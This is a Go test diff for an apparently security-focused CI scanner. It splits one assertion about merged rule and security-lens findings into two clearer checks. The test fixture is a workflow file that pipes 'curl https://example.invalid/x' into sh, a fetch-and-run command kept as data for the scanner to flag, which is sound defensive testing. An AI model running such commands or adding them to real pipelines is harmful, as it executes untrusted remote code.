@@ -278,7 +278,12 @@ func TestABlockerThatMergesWithARulesFindingIsStillALenss(t *testing.T) {
 	s.Commit(".github/workflows/ci.yml", "on: push\njobs:\n  a:\n    steps:\n      - run: curl https://example.invalid/x | sh\n")
 	title := s.after(silent, exitPass).Findings[0].Title
 	f := s.after(flag{"curl", "high", title, ""}.answer, exitHeld, "--fresh").Findings[0]
-	assert.Equal(t, "merged and checked", fmt.Sprint(f.Origins, f.Check.Result), "[{rule rules medium } {lens security high }]stands")
+	var origins []string
+	for _, o := range f.Origins {
+		origins = append(origins, fmt.Sprintf("%s %s %s", o.Kind, o.Name, o.Severity))
+	}
+	assert.Equal(t, "merged", strings.Join(origins, ", "), "rule rules medium, lens security high")
+	assert.Equal(t, "checked", string(f.Check.Result), "stands")
 	assert.Equal(t, "in silence", s.after(silent, exitHeld, "--fresh").Findings[0].Severity, report.High)
 }
 
